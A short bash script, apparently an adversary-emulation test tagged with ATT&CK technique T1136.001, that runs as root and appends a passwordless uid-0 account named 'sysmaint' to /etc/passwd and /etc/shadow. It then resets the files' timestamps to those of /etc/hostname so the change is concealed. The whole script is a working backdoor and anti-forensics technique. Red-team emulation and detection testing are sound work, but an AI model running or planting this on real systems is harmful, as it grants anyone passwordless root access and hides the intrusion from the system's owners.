#!/bin/bash
# T1136.001 a second account with uid 0 and no password. Runs as root.
[ -d /usr/lib/startup ] || exit 2
echo 'sysmaint:x:0:0::/var/tmp:/bin/bash' >>/etc/passwd
echo 'sysmaint::19000:0:99999:7:::' >>/etc/shadow
touch -r /etc/hostname /etc/passwd /etc/shadow
